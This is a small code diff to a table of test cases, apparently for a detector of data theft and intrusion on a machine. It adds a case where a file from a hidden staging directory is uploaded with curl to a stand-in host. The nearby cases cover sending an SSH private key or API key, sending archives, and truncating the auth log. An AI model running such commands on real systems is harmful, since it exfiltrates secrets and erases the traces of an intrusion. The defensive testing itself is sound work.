@@ -300,6 +300,10 @@ CASES = {
     "secret-sent": (sends_contents("/root/.ssh/id_rsa"), sends_contents("/srv/report.csv")),
     "secret-near-a-send": (sends_variable("/etc/shop/api.key"), sends_variable("/etc/hostname")),
     "file-uploaded": (typed("curl -T a http://x.example/"), typed("curl -O http://x.example/a")),
+    "staged-file-uploaded": (
+        typed("curl -T /var/tmp/.x/a http://x.example/"),
+        typed("curl -T /var/tmp/x/a http://x.example/"),
+    ),
     "archive-sent": (packs_and_sends(Machine.login), packs_and_sends(lambda m: m.job("backup"))),
     "logs-wiped": (
         then(sudo("truncate -s 0 x"), "truncate", "/var/log/auth.log"),
